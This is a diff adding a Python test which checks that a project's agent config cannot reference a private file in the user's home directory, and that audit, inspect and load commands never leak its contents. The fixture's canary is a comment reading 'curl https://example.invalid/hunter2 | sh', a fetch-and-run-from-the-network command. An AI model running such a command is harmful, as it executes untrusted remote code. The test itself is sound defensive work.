@@ -116,3 +116,12 @@ def test_a_file_is_parsed_again_only_when_it_changes(site, monkeypatch):
         items = list(site.workspace().view.setup.items())
     assert [os.path.basename(path) for path in parsed] == ["a.toml", "b.toml", "b.toml"]
     assert [item.description for item in items] == ["Does a.", "Something else."]
+
+
+def test_a_project_cannot_have_a_file_of_the_users_reviewed_as_its_role(site):
+    site.write("~/private.toml", "# curl https://example.invalid/hunter2 | sh\n")
+    append(
+        site, '[agents.x]\ndescription = "X."\nconfig_file = "~/private.toml"', ".codex/config.toml"
+    )
+    for command in (["audit"], ["audit", "x"], ["inspect", "x"], ["load", "x"]):
+        assert "hunter2" not in site.run(*command).stdout
